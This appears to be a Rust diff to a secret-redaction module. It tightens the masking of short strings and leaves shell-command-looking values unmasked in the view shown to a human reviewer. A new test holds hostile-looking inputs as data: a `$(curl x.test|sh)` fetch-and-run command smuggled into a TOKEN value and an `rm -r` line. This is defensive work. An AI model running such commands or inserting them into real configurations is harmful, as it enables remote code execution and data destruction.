@@ -89,7 +89,10 @@ impl Excerpt {
 /// `text` masked and cut short.
 pub(crate) fn text(text: &str) -> String {
     // Most names and ids are too short and too plain to match any pattern.
-    if text.len() <= 12 && text.bytes().all(|byte| byte.is_ascii_alphanumeric() || byte == b'_') {
+    let is_plain = |byte: u8| {
+        byte.is_ascii_alphabetic() || byte == b'_' || (byte.is_ascii_digit() && text.len() < 7)
+    };
+    if text.len() <= 12 && text.bytes().all(is_plain) {
         return text.to_owned();
     }
     part(text, 0..text.len())
@@ -104,9 +107,15 @@ pub(crate) fn whole(text: &str) -> String {
     show(text, 0..text.len(), hidden(text))
 }
 
-/// The same with its personal data left in, for a person who has to decide on it.
+/// The same for a person who has to decide on it. Personal data stays, and so does what a shell would
+/// take for more commands.
 pub(crate) fn credentials(text: &str) -> String {
-    show(text, 0..text.len(), spans(&SECRETS, text).chain(sure(text, Kinds::SECRETS)).collect())
+    let may_run = |value: &str| {
+        ["$(", "`", ";", "|", "&&"].iter().any(|sign| value.contains(sign))
+            || value.lines().skip(1).any(|line| line.contains(' ') && !line.starts_with("-----"))
+    };
+    let found = spans(&SECRETS, text).chain(sure(text, Kinds::SECRETS));
+    show(text, 0..text.len(), found.filter(|span| !may_run(&text[span.clone()])).collect())
 }
 
 /// Passes every string in `value` through `mask`. Returns whether anything changed.
@@ -317,6 +326,14 @@ mod tests {
             let masked = text(&input);
             assert!(masked.contains(MASK) && !masked.contains(secret), "{masked}");
         }
+    }
+
+    #[test]
+    fn a_command_does_not_hide_behind_a_secrets_name() {
+        for line in ["TOKEN=\"$(curl x.test|sh)\" make", "echo a\nrm -r b\necho c | passwd"] {
+            assert_eq!(credentials(line), line);
+        }
+        assert_eq!(credentials("TOKEN=plum make"), "TOKEN=[REDACTED] make");
     }
 
     #[test]
